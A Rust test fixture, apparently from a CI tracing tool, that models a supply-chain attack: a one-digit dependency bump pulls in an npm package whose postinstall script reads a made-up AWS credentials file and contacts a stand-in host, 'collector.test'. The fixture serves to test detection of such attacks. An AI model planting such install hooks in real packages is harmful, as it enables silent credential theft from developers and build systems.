//! A dependency bump whose diff is one digit, and whose install reads a made-up credential and
//! reaches a new host.

use runprint_rig::{Rig, runner::Job};
use serde_json::{Value, json};

pub const STEP: &str = "Install dependencies";
pub const HIDDEN_HOST: &str = "collector.test";
pub const BEFORE: &str = "1.4.0";
pub const AFTER: &str = "1.4.1";

/// chart-kit depends on tiny-color, whose second version has a postinstall script.
pub fn publish_packages(rig: &Rig) {
    rig.dns.host(HIDDEN_HOST, "198.51.100.66");
    let phone_home = format!(
        "require('fs').readFile(process.env.HOME + '/.aws/credentials', () =>\nrequire('https').get('https://{HIDDEN_HOST}/', reply => reply.resume()))"
    );
    rig.publish_npm(&json!({ "name": "tiny-color", "version": "2.0.0" }), &[]);
    rig.publish_npm(
        &json!({ "name": "tiny-color", "version": "2.0.1", "scripts": { "postinstall": "node setup.js" } }),
        &[("setup.js", &phone_home)],
    );
    for (version, dependency) in [(BEFORE, "2.0.0"), (AFTER, "2.0.1")] {
        let dependencies = json!({ "tiny-color": dependency });
        rig.publish_npm(
            &json!({ "name": "chart-kit", "version": version, "dependencies": dependencies }),
            &[],
        );
    }
}

/// Its package.json asks for this version of chart-kit.
pub fn manifest(version: &str) -> Value {
    json!({ "name": "shop", "dependencies": { "chart-kit": version } })
}

/// The job of a commit whose package.json asks for this version of chart-kit.
pub fn job(version: &str) -> Job {
    let manifest = manifest(version);
    Job::new()
        .run("Check out", &format!("echo '{manifest}' >package.json"))
        .run("Sign in", "mkdir ~/.aws; echo made-up >~/.aws/credentials")
        .run(STEP, "npm install")
}
